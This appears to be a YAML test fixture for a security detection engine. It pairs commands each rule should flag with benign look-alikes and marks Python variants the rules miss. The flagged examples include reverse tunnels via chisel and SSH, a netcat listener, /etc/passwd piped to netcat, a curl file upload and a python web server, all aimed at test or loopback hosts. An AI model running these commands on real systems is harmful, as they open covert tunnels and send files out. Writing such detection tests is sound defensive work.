- rule: tunnel-started
  plain: '@chisel client a.test R:socks'
  near: ssh -V
- rule: tunnel-started
  way: By SSH
  plain: '@ssh -fN -R 2222:localhost:22 -G a.test'
  near: ssh -L 2222:localhost:22 -G a.test
- rule: relay-listens
  plain: timeout 20 @nc.openbsd -l 127.0.0.1 4445 & until nc.openbsd -z 127.0.0.1 4445; do sleep 0.2; done
  python: socket().listen()
  missed: [python]
  near: nc.openbsd -z 127.0.0.1 9 || true
- rule: file-piped-to-network
  plain: '@tar -cf - /etc/passwd | @nc.openbsd -N 127.0.0.1 4444'
  python: connect().sendall(open('/etc/passwd', 'rb').read())
  missed: [python]
  near: tar -cf - /etc/passwd | gzip >/tmp/a.tgz
- rule: file-uploaded
  plain: '@curl -s -F f=@/etc/hostname http://127.0.0.1:8080/'
  near: curl -s -d a=b http://127.0.0.1:8080/
- rule: folder-served
  plain: '@python3 -Sc pass -m http.server'
  near: python3 -Sc pass
